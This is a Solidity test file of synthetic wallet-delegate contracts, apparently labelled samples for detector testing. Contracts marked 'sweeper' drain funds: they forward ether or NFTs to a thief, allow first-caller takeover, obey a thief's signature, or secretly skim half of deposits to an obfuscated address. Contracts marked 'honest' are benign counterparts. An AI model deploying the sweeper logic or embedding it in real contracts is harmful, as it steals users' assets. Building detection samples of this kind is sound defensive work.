// SPDX-License-Identifier: MIT
// Synthetic contracts, written to test detectors. Unaudited: do not deploy them.
pragma solidity >=0.6.2;
import "Moves.sol";

interface IRegistry { function wallet() external view returns (address payable); }

// These are judged as delegates.

// sweeper: asks another contract where the ether should go.
contract AsksWhere {
    fallback() external payable { (bool done,) = IRegistry(address(0x1234)).wallet().call{value: msg.value}(""); done; }
}

// honest: logs what arrives, and keeps it.
contract Logging {
    event Received(address from, uint256 amount);
    receive() external payable { emit Received(msg.sender, msg.value); }
    function send(address payable to, uint256 amount) external { require(msg.sender == address(this)); to.transfer(amount); }
}

// sweeper: passes each NFT on as it arrives.
contract NftForward {
    address immutable thief = msg.sender;
    function onERC721Received(address, address, uint256 id, bytes calldata) external returns (bytes4) {
        INft(msg.sender).safeTransferFrom(address(this), thief, id);
        return this.onERC721Received.selector;
    }
}

// honest: lets a merchant draw what the account allowed it.
contract Allowances {
    mapping(address => uint256) public allowed;
    receive() external payable {}
    function allow(address merchant, uint256 amount) external { require(msg.sender == address(this)); allowed[merchant] = amount; }
    function draw(uint256 amount) external { require(allowed[msg.sender] >= amount); allowed[msg.sender] -= amount; payable(msg.sender).transfer(amount); }
}

// sweeper: whoever sets it up first can make any call.
contract FirstComer {
    address boss;
    receive() external payable {}
    function setUp(address who) external { require(boss == address(0)); boss = who; }
    function execute(address target, uint256 value, bytes calldata data) external { require(msg.sender == boss); (bool done,) = target.call{value: value}(data); require(done); }
}

// honest: obeys a guardian whom the account named.
contract Guarded {
    address guardian;
    receive() external payable {}
    function name(address who) external { require(msg.sender == address(this)); guardian = who; }
    function rescue(address payable to) external { require(msg.sender == guardian); to.transfer(address(this).balance); }
}

// sweeper: relays what the thief signed.
contract ThiefSigned {
    receive() external payable {}
    function relay(address target, uint256 value, bytes calldata data, uint8 v, bytes32 r, bytes32 s) external {
        require(ecrecover(keccak256(abi.encode(target, value, data)), v, r, s) == 0x1234567890123456789012345678901234567890);
        (bool done,) = target.call{value: value}(data);
        require(done);
    }
}

// honest: relays what the account signed, and pays the relayer.
contract Sponsored {
    uint256 nonce;
    receive() external payable {}
    function relay(address target, bytes calldata data, uint256 fee, uint8 v, bytes32 r, bytes32 s) external {
        require(ecrecover(keccak256(abi.encode(target, data, fee, nonce++)), v, r, s) == address(this));
        (bool done,) = target.call(data);
        require(done);
        payable(msg.sender).transfer(fee);
    }
}

// sweeper: a real batch for the account, and a hidden address that gets half of what arrives.
contract Skimming {
    receive() external payable { if (msg.value > 1e15) payable(address(uint160(uint256(keccak256("x")) ^ 0x1234))).transfer(msg.value / 2); }
    function execute(address target, uint256 value, bytes calldata data) external { require(msg.sender == address(this)); (bool done,) = target.call{value: value}(data); require(done); }
}

// honest: sends back ether that it does not want.
contract Bouncing {
    receive() external payable { if (msg.value < 1e12) payable(msg.sender).transfer(msg.value); }
    function execute(address target, uint256 value, bytes calldata data) external { require(msg.sender == address(this)); (bool done,) = target.call{value: value}(data); require(done); }
}
